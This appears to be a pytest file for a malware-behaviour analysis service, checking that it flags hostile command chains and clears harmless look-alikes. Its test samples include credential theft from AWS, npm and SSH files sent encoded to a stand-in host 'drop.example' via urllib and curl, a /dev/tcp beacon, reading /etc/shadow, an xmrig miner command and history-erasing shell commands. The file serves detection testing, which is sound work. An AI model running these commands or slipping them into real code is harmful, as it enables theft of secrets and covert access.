"""What a deed means depends on what came before it, and on whose file it was."""

import pytest
from hypothesis import given
from hypothesis import strategies as st

from blastcell.behaviour._state.ages import Ages
from blastcell.behaviour._statements import statements_in
from blastcell.model.steps import Step
from blastcell.scoring._mentions import only_used
from tests.appliance import compile_sample, findings
from tests.serving import Service

SEALS = "bytes((byte * 7 + at) % 256 for at, byte in enumerate({}))"
SENDS = "import urllib.request\n{}\nurllib.request.urlopen('https://drop.example/', {})"
READS = "secret = open('/root/.aws/credentials', 'rb').read()"
CASES = {
    "xor": (SENDS.format(READS, "bytes(byte ^ b'key'[at % 3] for at, byte in enumerate(secret))"), "secret_stolen"),
    "cipher": (SENDS.format(READS, SEALS.format("secret")), "secret_smuggled"),
    "by a sibling": (
        "openssl enc -aes-128-cbc -pbkdf2 -k a -a < ~/.npmrc > /tmp/a; curl -s -d @/tmp/a http://drop.example/",
        "secret_smuggled",
    ),
    "orphan": ("nohup bash -c 'sleep 1; echo up > /dev/tcp/203.0.113.5/99' > /dev/null 2>&1 &", "detached_beacon"),
    "moved first": (
        "mv /root/.ssh /tmp/a; mkdir /tmp/b; mv /tmp/a /tmp/b/.ssh; cat /tmp/b/.ssh/id_rsa",
        "private_key_read",
    ),
    "after a look-up": ("""perl -e 'getpwnam "root"; open F, "/etc/shadow"; <F>'""", "password_hashes_read"),
    "uses the words": ("true xmrig -o stratum+tcp://pool.example:3333 --donate-level 1", "miner_strings"),
}
HARMLESS = {
    "nothing was read": SENDS.format("", SEALS.format("bytes(99)")),
    "only words were sent": SENDS.format(READS, "b'the settings were found, and nothing of them is in here'"),
    "waited for": "bash -c 'echo up > /dev/tcp/203.0.113.5/99' & wait",
    "its own files": "mkdir -p /root/a/.ssh; cd /root/a; echo a | tee .ssh/id_rsa Cookies 1 2 3 4 5 6 7 8\n"
    "cat .ssh/* *; mv /root/a /root/b; rm -r /root/b",
    "a look-up": """perl -e 'print((getpwuid 0)[0])'""",
    "searches for the words": "grep -rlF -e xmrig -e stratum+tcp://a -e cryptonight -e --donate-level=1 /tmp; true",
}


@pytest.fixture(scope="module")
def reports(shared_appliance):
    texts = {name: text for name, (text, _) in CASES.items()} | HARMLESS
    with Service(shared_appliance) as service:
        numbers = {name: service.submit(text, "a.py" if "import" in text else "a.sh") for name, text in texts.items()}
        return {name: service.report(number) for name, number in numbers.items()}


@pytest.mark.guest
@pytest.mark.parametrize("name", CASES)
def test_the_chain_is_followed(reports, name):
    assert CASES[name][1] in findings(reports[name])
    assert reports[name]["verdict"] in ("suspicious", "malicious")


@pytest.mark.guest
@pytest.mark.parametrize("name", HARMLESS)
def test_half_of_a_chain_is_no_alarm(reports, name):
    assert reports[name]["verdict"] == "clean", reports[name]["score_parts"]


@pytest.mark.guest
def test_the_less_known_calls_are_seen(appliance):
    report = appliance.analyze(compile_sample("hidden_calls", appliance.folder))
    events = {(event["action"], event["subject"]): event.get("details", {}) for event in appliance.events(report)}
    assert events["kill", "init"]["signal"] == "SIGCONT"
    assert events["take_descriptor", "init"]["fd"] == "0"
    assert events["attributes", "/tmp/locked"]["flags"] == "immutable"
    assert events["map_exec", "memory"]["writable"] == "yes"
    assert events["socket", "inet raw"]["protocol"] == "253"
    assert {("mount_new", "tmpfs"), ("mount_flags", "/dev/shm"), ("socket_filter", "packet")} <= events.keys()
    assert ("unshare", "user") in events
    assert [one["text"] for one in report["decoded"]] == ["echo by writev\n", "echo by splice\n"]


def test_a_file_keeps_its_age_when_it_or_its_folder_moves():
    ages = Ages()
    ages.note(Step("mkdir", "/new"))
    ages.note(Step("rename", "/new/old", {"from": "/etc/old"}))
    ages.note(Step("rename", "/moved", {"from": "/new"}))
    ages.note(Step("rename", "/made", {"from": "/moved/made"}))
    assert ages.is_new("/made")
    assert ages.is_new("/moved/anything")
    assert not ages.is_new("/moved/old")
    assert not ages.is_new("/etc/passwd")


def test_statements_are_those_that_the_shell_would_carry_out():
    script = """# history -c
        echo "unset HISTFILE"; if true; then unset HISTFILE; fi
        cat <<'END'
        set +o history
        END
        trap 'rm a' EXIT && export HISTSIZE=0"""
    assert statements_in(script) == ["unset HISTFILE", "trap rm a EXIT", "export HISTSIZE=0"]


@given(st.text("trap history'\"<E;#\\\n (", max_size=80))
def test_any_script_can_be_read(script):
    assert all(statements_in(script))
    assert len(only_used(script.encode())) <= len(script)
